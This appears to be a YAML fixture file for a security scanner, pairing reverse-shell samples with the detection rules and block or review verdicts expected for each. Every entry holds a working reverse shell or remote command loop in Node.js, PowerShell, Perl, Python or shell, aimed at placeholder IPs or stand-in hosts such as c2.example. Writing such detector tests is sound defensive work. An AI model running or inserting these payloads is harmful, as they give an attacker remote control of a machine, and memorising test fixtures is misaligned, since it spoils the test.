- name: shell on a socket
  files:
    a.js: |
      const net = require("net"), cp = require("child_process");
      const sh = cp.spawn("/bin/sh", []);
      const link = new net.Socket();
      link.connect(4444, "203.0.113.9", function () { link.pipe(sh.stdin); sh.stdout.pipe(link); });
  rules: [reverse-shell]
- name: PowerShell shell on a socket
  files:
    a.ps1: |
      $c = New-Object Net.Sockets.TCPClient("203.0.113.9", 4444)
      $s = $c.GetStream(); [byte[]]$b = 0..255
      while (($n = $s.Read($b, 0, $b.Length)) -ne 0) {
        $line = (New-Object Text.ASCIIEncoding).GetString($b, 0, $n)
        $out = iex $line
      }
  rules: [reverse-shell]
- name: Perl shell on a socket
  files:
    a.sh: |
      perl -e 'use Socket;socket(S,PF_INET,SOCK_STREAM,6);connect(S,sockaddr_in(4444,inet_aton("203.0.113.9")));open(STDIN,">&S");exec("/bin/sh -i");'
  rules: [reverse-shell]
- name: commands polled and their output returned
  files:
    a.py: |
      import requests, subprocess
      while True:
          task = requests.get("https://tasks.example/next").json()
          done = subprocess.run(task["cmd"], shell=True, capture_output=True)
          requests.post("https://tasks.example/done", data=done.stdout)
  rules: [reverse-shell, remote-script]
- name: shell on a socket
  files:
    a.py: |
      import os, pty, socket
      s = socket.socket(socket.AF_INET, socket.SOCK_STREAM)
      s.connect(("203.0.113.9", 4444))
      [os.dup2(s.fileno(), n) for n in (0, 1, 2)]
      pty.spawn("/bin/sh")
  has: ["network:203.0.113.9"]
  rules: [reverse-shell]
- name: shell on a device socket
  files: {a.sh: "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1\n"}
  rules: [reverse-shell]
- name: shell through a named pipe
  files: {a.sh: "mkfifo /tmp/p; cat /tmp/p | /bin/sh -i 2>&1 | nc 203.0.113.9 4444 > /tmp/p\n"}
  rules: [reverse-shell]
- name: shell on an open descriptor
  files: {a.sh: "exec 5<>/dev/tcp/203.0.113.9/4444\nsh <&5 >&5 2>&5\n"}
  rules: [reverse-shell]
- name: shell through socat
  files: {a.sh: "socat tcp:relay.example:4444 exec:'bash -li',pty\n"}
  rules: [reverse-shell]
- name: node websocket commands
  files:
    a.js: |
      const WS=require('ws'),{exec}=require('child_process');
      const w=new WS('wss://c2.example');
      w.on('message',m=>exec(m.toString(),(e,o)=>w.send(o)));
  verdict: [review, block]
  rules: [reverse-shell, remote-script]
- name: net socket piped into a spawned shell
  files:
    repl.js: |
      const net = require('net'), { spawn } = require('child_process');
      const sock = net.connect(1337, '192.0.2.19', () => {
        const sh = spawn('/bin/sh');
        sock.pipe(sh.stdin);
        sh.stdout.pipe(sock);
      });
  verdict: [block]
  has: ['network:192.0.2.19']
  rules: [reverse-shell]
- name: shell piped to a TLS client
  files:
    a.sh: |
      sh -i < /tmp/s 2>&1 | openssl s_client -quiet -connect peer.example:443 -servername peer.example > /tmp/s
  verdict: [block]
  rules: [reverse-shell]
